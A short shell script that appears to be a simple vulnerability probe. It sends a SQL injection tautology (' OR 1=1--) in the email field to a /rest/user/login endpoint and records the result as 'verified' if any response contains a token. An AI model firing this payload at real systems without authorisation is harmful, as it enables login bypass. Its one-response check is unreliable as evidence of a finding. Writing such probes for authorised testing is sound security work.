#!/bin/sh
# Tries one injection on the login, and believes what it sees.
answer=$(curl --silent "$1/rest/user/login" --header 'Content-Type: application/json' \
    --data "{\"email\": \"' OR 1=1--\", \"password\": \"x\"}")
case "$answer" in
    *'"token"'*) claim=verified evidence="a tautology in the email returned a token" ;;
    *) claim=rejected evidence="a tautology in the email was refused" ;;
esac
printf '{"findings": [{"type": "sqli", "endpoint": "/rest/user/login", "claim": "%s", "evidence": "%s"}]}\n' \
    "$claim" "$evidence" > report.md
